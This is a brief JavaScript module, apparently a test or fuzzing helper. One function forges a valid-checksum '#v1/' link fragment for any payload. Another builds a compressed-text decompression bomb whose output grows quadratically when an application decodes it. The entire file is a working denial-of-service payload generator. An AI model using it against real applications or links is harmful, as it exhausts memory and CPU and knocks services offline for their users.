import { createHash } from 'node:crypto';

/** A link with the right checksum for any payload. */
export const withChecksum = (payload) =>
  `#v1/${payload}/${createHash('sha256').update(payload).digest('hex').slice(0, 8)}`;

/** Builds a decompression bomb. Each code names the entry that it defines, so the text grows quadratically. */
export function bomb(codes) {
  const bits = [];
  const write = (value, width) => {
    for (let bit = 0; bit < width; bit++) bits.push((value >> bit) & 1);
  };
  write(0, 2);
  write(97, 8);
  for (let code = 4; code <= codes; code++) write(code < codes ? code : 2, 32 - Math.clz32(code));
  const digits = 'ABCDEFGHIJKLMNOPQRSTUVWXYZabcdefghijklmnopqrstuvwxyz0123456789+-';
  return `${bits.join('')}00000`.match(/.{6}/g).reduce((text, six) => text + digits[parseInt(six, 2)], '');
}
